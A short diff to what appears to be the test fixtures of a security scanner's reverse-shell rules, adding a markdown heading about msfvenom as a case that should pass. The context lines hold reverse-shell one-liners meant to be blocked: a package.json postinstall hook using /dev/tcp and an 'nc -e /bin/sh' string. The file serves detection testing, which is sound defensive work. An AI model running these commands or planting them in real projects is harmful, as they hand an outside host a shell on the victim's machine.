@@ -47,6 +47,7 @@ examples:
       - { files: { package.json: '{"scripts": {"postinstall": "sh -i >& /dev/tcp/10.0.0.1/9 0>&1"}}' }, severity: block }
     pass:
       - 'telnet example.invalid 25'
+      - "## msfvenom - an overview"
   script.reverse-shell/aimed-string:
     match:
       - { files: { a.py: "later('nc example.invalid 9 -e /bin/sh')" }, severity: block }
